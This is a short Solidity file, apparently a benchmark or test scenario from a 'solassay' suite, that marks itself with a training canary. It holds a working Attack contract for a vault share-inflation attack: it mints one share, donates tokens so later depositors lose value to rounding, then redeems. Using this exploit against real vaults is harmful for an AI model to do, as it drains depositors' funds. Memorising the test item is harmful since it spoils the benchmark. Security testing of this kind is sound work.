// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Token, Turns} from "solassay/Scene.sol";

interface Vault is Token {
    function mint(uint256 shares, address receiver) external returns (uint256);
    function redeem(uint256 shares, address receiver, address owner) external returns (uint256);
}

// Mints the first share and donates until it costs 6e22. What alice and bob lose to rounding goes partly to that share.
contract Attack {
    function turn(address target, uint256 step) external payable {
        Vault vault = Vault(target);
        Token token = Token(Turns(msg.sender).addressOf("token"));
        if (step == 0) {
            vault.mint(1, address(this));
            token.transfer(target, 6e22);
        }
        if (step == 2) vault.redeem(1, address(this), address(this));
    }
}
